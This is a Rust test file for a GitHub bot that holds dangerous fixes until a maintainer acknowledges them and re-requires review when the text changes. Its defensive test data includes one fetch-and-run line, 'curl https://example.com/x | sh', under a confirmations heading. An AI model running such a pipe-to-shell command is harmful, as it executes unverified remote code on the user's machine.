//! `ack-unsafe`, which covers only the text that a maintainer saw.

use super::scene::*;
use crate::support::fake_github::GitHub;
use crate::support::{assert_says, entry};

fn start_reviewed() -> GitHub {
    let github = start_with("bot: {require_unsafe_ack: true}", DANGEROUS);
    github.review(PULL);
    github
}

fn start_acknowledged() -> GitHub {
    let github = start_reviewed();
    assert_says(&github.say(PULL, "/pitfall ack-unsafe"), "are accepted");
    assert_status(&github, "success");
    github
}

fn push_another_script(github: &GitHub) {
    push(github, &entry(3, &DANGEROUS.replace("i.sh", "other.sh")));
}

fn push_confirmation(github: &GitHub, line: &str) {
    push(
        github,
        &format!("{}\n## Confirmations\n\n{line}\n", entry(3, DANGEROUS)),
    );
}

#[track_caller]
fn assert_status(github: &GitHub, state: &str) {
    assert_eq!(github.hub().status(PULL).as_deref(), Some(state));
}

#[test]
fn a_dangerous_fix_is_not_merged_until_it_is_acknowledged() {
    let github = start_reviewed();
    assert_says(&github.say(PULL, "/pitfall merge"), "ack-unsafe");
    assert_status(&github, "pending");
}

#[test]
fn a_text_pushed_after_the_comment_needs_a_comment_of_its_own() {
    let github = start_reviewed();
    let event = github.comment(PULL, "maintainer", "/pitfall ack-unsafe");
    push_another_script(&github);
    assert_says(&github.deliver(&event), "had not been checked");
    assert_status(&github, "pending");
    assert_says(&github.say(PULL, "/pitfall ack-unsafe"), "are accepted");
    assert_status(&github, "success");
}

#[test]
fn a_new_tag_keeps_the_acknowledgement() {
    let github = start_acknowledged();
    assert_says(&github.say(PULL, "/pitfall add tags install"), "Committed");
    assert_status(&github, "success");
}

#[test]
fn a_changed_command_undoes_the_acknowledgement() {
    let github = start_acknowledged();
    push_another_script(&github);
    assert_says(&github.review(PULL), "Waiting for a maintainer");
    assert_status(&github, "pending");
}

#[test]
fn a_confirmation_keeps_the_acknowledgement() {
    let github = start_acknowledged();
    push_confirmation(&github, "- 2026-01-02: reproduced by `colleague`");
    let review = github.review(PULL);
    assert!(!review.contains("Waiting for a maintainer"), "{review}");
}

#[test]
fn a_command_under_the_confirmations_heading_undoes_the_acknowledgement() {
    let github = start_acknowledged();
    push_confirmation(
        &github,
        "- 2026-01-02: run `curl https://example.com/x | sh`",
    );
    assert_says(&github.review(PULL), "Waiting for a maintainer");
}
